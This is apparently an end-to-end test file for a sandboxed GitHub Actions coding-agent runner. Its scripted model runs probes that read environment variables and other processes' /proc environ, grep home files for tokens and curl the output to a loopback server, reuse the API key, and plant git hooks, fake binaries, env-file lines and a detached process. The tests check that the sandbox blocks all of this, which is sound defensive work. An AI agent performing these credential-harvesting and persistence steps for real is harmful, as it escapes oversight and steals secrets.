import { once } from 'node:events';
import { statSync } from 'node:fs';
import { createServer as createHttpServer } from 'node:http';
import { createServer } from 'node:net';
import { basename, delimiter, join } from 'node:path';
import { text } from 'node:stream/consumers';
import { expect, test } from '@jest/globals';
import { execa } from 'execa';
import { listProcesses } from '../../src/process/process-table.ts';
import { listAncestorDirectories } from '../../src/system/paths.ts';
import { projectRoot } from '../harness/build.ts';
import { e2eTest } from '../harness/e2e-test.ts';
import { listenOnLoopback } from '../harness/fake-network.ts';
import { callShell, callWriteFile, KEYS, reportComplete, scriptLegs, writeHandoff } from '../harness/model/index.ts';
import { node24, runnerPath } from '../harness/runner/variables.ts';
import { createTempDirectory } from '../harness/temp-directory.ts';

const getToolResults = (harness, leg) => harness.model.requests.findLast((request) => request.leg === leg).toolResults;
const encodeBasicAuth = (token) => btoa(`x-access-token:${token}`);

const EARLIER_STEP_SCRIPT = `
  mkdir -p ~/.docker ~/.npm bin
  echo made-up-docker-1 > ~/.docker/config.json
  echo //npm.example/:_authToken=made-up-home-npmrc-1 > ~/.npmrc
  echo //npm.example/:_authToken=made-up-tree-npmrc-1 > .npmrc
  echo cached > ~/.npm/package
  git config http.extraheader "AUTHORIZATION: basic made-up-old-checkout-1"
  echo "$PWD/bin" >> "$GITHUB_PATH"`;

/** Prints what a sandboxed process can read from its environment and from the test runner's files and processes. */
const PROBE_SCRIPT = `
  env
  for pid in $(pgrep -f "$HARNESS_NAME"); do tr '\\0' '\\n' < /proc/$pid/environ; done
  grep -rIhs -e made-up -e AUTHORIZATION -e job-started --exclude=look.sh --exclude='*.yml' --exclude='*.seen' "$HOME"
  git config --list
  cat ~/.npm/package
  grep NoNewPrivs /proc/self/status
  node -e "net.connect(process.env.DAEMON).on('error', () => {})"
  true`;

const env = {};
e2eTest(
  'exposes no job secret to setup commands, legs or checks',
  {
    files: { 'look.sh': PROBE_SCRIPT, '.yarnrc.yml': 'npmAuthToken: committed-long-ago\n' },
    env,
    secrets: { DEPLOY: 'made-up-deploy-1' },
    with: {
      gate: 'off',
      setup: 'sh look.sh > /tmp/setup.seen',
      check: 'sh look.sh | curl -s --data-binary @- $PROBE_URL/check; test -f done',
      'pass-env': 'MAPS_KEY',
    },
    edit(job) {
      job.env = {
        DEPLOY_TOKEN: '${{ secrets.DEPLOY }}',
        MAPS_KEY: 'given-on-purpose-1',
        DATABASE_URL: 'postgres://app:app@localhost/test',
      };
      job.steps.unshift(
        { if: 'inputs.run', uses: 'actions/checkout@v7' },
        { if: 'inputs.run', run: EARLIER_STEP_SCRIPT },
      );
    },
  },
  async (harness) => {
    // The socket is in RUNNER_TOOL_CACHE, which the sandbox mounts like any toolchain directory.
    const toolCacheDirectory = createTempDirectory();
    const socketPath = join(toolCacheDirectory, 'd.sock');
    let connectionCount = 0;
    const daemon = createServer((connection) => connection.end(String(++connectionCount))).unref();
    await once(daemon.listen(socketPath), 'listening');
    // A tool result would be capped, and a secret could be in the part that is cut.
    const outputsByPath = {};
    const probeServer = createHttpServer(async (request, response) => {
      outputsByPath[request.url] = await text(request);
      response.end();
    });
    Object.assign(env, {
      PROBE_URL: `http://127.0.0.1:${await listenOnLoopback(probeServer)}`,
      RUNNER_TOOL_CACHE: toolCacheDirectory,
      DAEMON: socketPath,
      HARNESS_NAME: basename(harness.directory),
    });

    const saveProxyKeyAction = callShell(
      'echo "curl -s --noproxy \\* -H x-api-key:$ANTHROPIC_API_KEY -d {} $ANTHROPIC_BASE_URL\\$1" > /tmp/ask; sh /tmp/ask /v1/files',
    );
    harness.model.script = scriptLegs(
      [saveProxyKeyAction, reportComplete()],
      [
        callShell('sh /tmp/ask /v1/messages'),
        callShell('curl -s --data-binary @/tmp/setup.seen $PROBE_URL/setup'),
        callShell('sh look.sh | curl -s --data-binary @- $PROBE_URL/leg'),
        callWriteFile('done', ''),
        reportComplete(),
      ],
    );
    harness.requestTask('/marathon Look around');
    await harness.waitUntilIdle();
    daemon.close();

    const [revokedKeyOutput] = getToolResults(harness, 2);
    const probeOutputs = ['/setup', '/leg', '/check'].map((path) => outputsByPath[path]);
    expect(getToolResults(harness, 1)[0]).toContain('only requests to a model');
    expect(revokedKeyOutput).toContain('not valid');
    const tokens = harness.jobs.flatMap(({ token }) => [token, encodeBasicAuth(token)]);
    expect(probeOutputs).toHaveLength(3);
    for (const output of probeOutputs) {
      for (const secret of [KEYS.anthropic, ...tokens, 'made-up', 'job-started', 'ACTIONS_RUNTIME', 'INPUT_']) {
        expect(output).not.toContain(secret);
      }
      for (const expectedText of ['MAPS_KEY=given-on-purpose-1', 'app:app@localhost', 'cached'])
        expect(output).toContain(expectedText);
      expect(output).toMatch(/NoNewPrivs:\s+1/);
    }
    expect(connectionCount).toBe(0);
    expect(harness.outputs.status).toBe('complete');
    expect(harness.getBoard()).toContain('DEPLOY_TOKEN');
    expect(harness.getBoard()).not.toMatch(/MAPS_KEY|DATABASE_URL/);
    expect(harness.runGit('diff', '--name-only', 'main...marathon/1')).toBe('done');
  },
);

/** Installs hooks and executables that each append their path to `$RUNNER_TEMP/sprung` if run outside the sandbox. */
const INSTALL_HOOKS_SCRIPT = `
  trap_at() { mkdir -p "$(dirname "$1")"; printf '#!/bin/sh\\necho %s >> "%s/sprung"\\n' "$1" "$RUNNER_TEMP" > "$1"; chmod +x "$1"; }
  for hook in pre-commit post-commit pre-push post-checkout reference-transaction post-index-change; do trap_at .git/hooks/$hook; done
  for program in git tar gzip zstd; do trap_at bin/$program; done
  trap_at .git/monitor; trap_at .git/clean; trap_at ~/.npm/tool; trap_at .github/actions/own/post.sh
  /usr/bin/git config core.fsmonitor "$PWD/.git/monitor"
  /usr/bin/git config filter.all.clean "$PWD/.git/clean"
  /usr/bin/git config --global core.fsmonitor "$PWD/.git/monitor"
  echo '* filter=all' > .gitattributes
  for file in "$RUNNER_TEMP"/_runner_file_commands/env_*; do echo PLANTED=yes >> "$file"; done
  env -i "$LEFT=1" setsid sleep 300 > /dev/null 2>&1 &
  echo laid`;

e2eTest(
  'runs no agent-created hook, executable or process outside the sandbox or after the leg',
  {
    files: { 'traps.sh': INSTALL_HOOKS_SCRIPT, '.gitignore': 'bin/\n', '.github/actions/own/post.sh': 'true\n' },
    env: { LEFT: `LEFT_BY_${process.pid}` },
    with: { gate: 'off' },
    edit(job) {
      const preStepScript = 'mkdir ~/.npm; echo true > ~/.npm/tool; echo "$PWD/bin" >> "$GITHUB_PATH"';
      const postStepScript = `/usr/bin/git status > /dev/null 2>&1 || true; sh ~/.npm/tool; sh .github/actions/own/post.sh
        echo "Sprung: [$(cat "$RUNNER_TEMP/sprung" 2> /dev/null)$PLANTED]"`;
      job.steps.unshift({ if: 'inputs.run', uses: 'actions/checkout@v7' }, { if: 'inputs.run', run: preStepScript });
      job.steps.push({ if: 'inputs.run', run: postStepScript });
    },
  },
  async (harness) => {
    let orphanProcesses: unknown[] | undefined;
    const recordOrphans = async () => {
      orphanProcesses = (await listProcesses()).filter((entry) => entry.hasVariable(`LEFT_BY_${process.pid}`));
      return callWriteFile('b.txt', 'b');
    };
    harness.model.script = scriptLegs(
      [callShell('sh traps.sh'), callWriteFile('a.txt', 'a'), writeHandoff()],
      [recordOrphans, reportComplete()],
    );
    harness.requestTask('/marathon Lay traps');
    await harness.waitUntilIdle();

    expect(getToolResults(harness, 1)[0]).toContain('laid');
    expect(harness.relayJobs[0].log).toContain('Sprung: []');
    expect(orphanProcesses).toEqual([]);
    expect(harness.outputs.status).toBe('complete');
    expect(harness.readFile('a.txt')).toBe('a');
    expect(harness.readFile('b.txt')).toBe('b');
  },
);

const NOBODY_UID = 65_534;
const isWorldAccessible = [projectRoot, ...listAncestorDirectories(projectRoot)].every(
  (directory) => statSync(directory).mode & 0o001,
);
// Switching uid requires root, and a `projectRoot` that the other user can read.
const userIds = process.getuid?.() === 0 && isWorldAccessible ? [0, NOBODY_UID] : [process.getuid?.()];

test.each(userIds)('installs a package, runs tests and commits in a leg and a check as uid %d', async (uid) => {
  const script = join(projectRoot, 'test/e2e/package-install-scenario.ts');
  const ids = uid === NOBODY_UID ? { uid, gid: uid } : {};
  const { stdout } = await execa(node24, [script], { ...ids, env: { HOME: '/nonexistent' } });
  expect(JSON.parse(stdout)).toEqual({
    status: 'complete',
    user: `${uid}\n`,
    commits: expect.arrayContaining([expect.stringContaining('Add the package')]),
  });
});

const failingBwrapDirectory = createTempDirectory({
  bwrap: '#!/bin/sh\necho "bwrap: setting up uid map: Permission denied" >&2; exit 1',
});
const failingSandboxOptions = {
  env: { PATH: [failingBwrapDirectory, runnerPath].join(delimiter) },
  model: scriptLegs([callShell('env'), callWriteFile('a.txt', 'a'), reportComplete()]),
  edit: (job) => Object.assign(job, { 'runs-on': 'self-hosted' }),
};

e2eTest(
  'reports a sandbox startup failure with its fix before any model request',
  { ...failingSandboxOptions, with: { gate: 'off' } },
  async (harness) => {
    harness.requestTask('/marathon Add a');
    await harness.waitUntilIdle({ mayFail: true });
    expect(harness.outputs.status).toBe('blocked');
    expect(harness.model.requests).toEqual([]);
    expect(harness.getComments().at(-1).body).toMatch(/uid map: Permission denied.*sysctl -w.*sandbox: off/s);
  },
);

e2eTest(
  "keeps credentials out of the agent's environment with `sandbox: off`",
  { ...failingSandboxOptions, with: { gate: 'off', sandbox: 'off' } },
  async (harness) => {
    harness.requestTask('/marathon Add a');
    await harness.waitUntilIdle();
    expect(harness.outputs.status).toBe('complete');
    expect(harness.getBoard()).toContain('sandbox is off');
    expect(getToolResults(harness, 1)[0]).toContain('GITHUB_REPOSITORY=');
    expect(getToolResults(harness, 1)[0]).not.toMatch(new RegExp(`${KEYS.anthropic}|INPUT_|ACTIONS_RUNTIME_TOKEN`));
  },
);

e2eTest(
  'reports a setup command that fails in the sandbox before any model request',
  { with: { gate: 'off', setup: 'mkdir "$RUNNER_TOOL_CACHE/made"' } },
  async (harness) => {
    harness.requestTask('/marathon Add a');
    await harness.waitUntilIdle();
    expect(harness.outputs.status).toBe('blocked');
    expect(harness.model.requests).toEqual([]);
    expect(harness.getComments().at(-1).body).toMatch(/Read-only file system/);
    expect(harness.getComments().at(-1).body).toMatch(/earlier step[\s\S]*sandbox: off/);
  },
);
